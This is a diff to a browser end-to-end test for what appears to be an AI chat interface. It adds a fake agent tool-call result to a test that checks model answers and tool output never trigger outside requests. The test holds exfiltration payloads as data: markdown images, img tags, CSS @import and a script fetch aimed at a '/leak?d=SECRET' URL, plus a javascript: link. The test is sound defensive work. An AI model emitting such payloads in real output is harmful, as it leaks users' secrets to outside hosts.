@@ -1,6 +1,7 @@
 from playwright.sync_api import expect
 
 from tests.e2e.browser import answer_texts, answers, button, send
+from tests.fakes.agent import calling, read
 from tests.fakes.provider import Gate
 from tests.harness import eventually
 
@@ -85,6 +86,7 @@ def test_a_long_answer_leaves_what_is_finished_alone(visit, provider):
 
 def test_showing_an_answer_fetches_nothing(visit, daemon, provider):
     leak = f"{provider.origin}/leak?d=SECRET"
+    provider.script(calling(read(f'![row]({leak}) <img src="{leak}">')))
     provider.say(
         f'![chart]({leak}) <img src="{leak}"> ![own](/api/v1/health?d=SECRET) [run](javascript:alert(1))\n\n',
         f'<style>@import "{leak}";</style>\n\n<script>fetch("{leak}")</script>\n\n',
@@ -96,6 +98,9 @@ def test_showing_an_answer_fetches_nothing(visit, daemon, provider):
     expect(answers(page).locator(".hljs-name")).to_have_text("img")
     expect(answers(page).get_by_role("link", name="chart")).to_have_attribute("href", leak)
     expect(answers(page)).to_contain_text("<script>fetch(")
+    row = page.get_by_role("group", name="read_file")
+    row.locator("summary").click()
+    expect(row.locator("pre").last).to_contain_text("![row](")
     expect(page.locator("main").locator("img, style, script, a:not([href^='http://'])")).to_have_count(0)
 
     assert [url for url in requested if "SECRET" in url or not url.startswith(daemon.url)] == []
